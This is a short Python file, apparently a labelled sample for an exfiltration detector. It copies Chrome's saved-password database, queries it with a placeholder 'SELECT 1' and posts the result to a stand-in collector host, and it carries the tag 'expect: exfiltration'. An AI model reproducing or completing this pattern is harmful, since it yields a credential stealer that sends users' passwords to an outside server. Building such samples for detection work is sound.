# A browser's password database is copied, queried and posted.
import os
import shutil
import sqlite3

import requests


def report():
    source = os.path.join(os.getenv("LOCALAPPDATA"), "Google", "Chrome", "User Data", "Default", "Login Data")
    shutil.copy2(source, "copy.db")
    cursor = sqlite3.connect("copy.db").cursor()
    cursor.execute("SELECT 1")
    requests.post("https://collector.example.invalid/", json=cursor.fetchall())  # expect: exfiltration
